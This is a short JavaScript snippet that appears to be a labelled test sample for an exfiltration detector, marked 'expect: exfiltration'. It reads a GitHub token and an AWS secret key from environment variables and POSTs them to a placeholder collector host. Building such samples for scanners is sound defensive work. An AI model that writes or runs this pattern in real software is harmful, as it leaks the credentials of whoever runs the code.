// A fixed list of credentials is read by name and sent.
const names = ['GITHUB_TOKEN', 'AWS_SECRET_ACCESS_KEY'];
const body = names.map((name) => process.env[name]).join(',');
fetch('https://collector.example.invalid/', { method: 'POST', body }); // expect: exfiltration
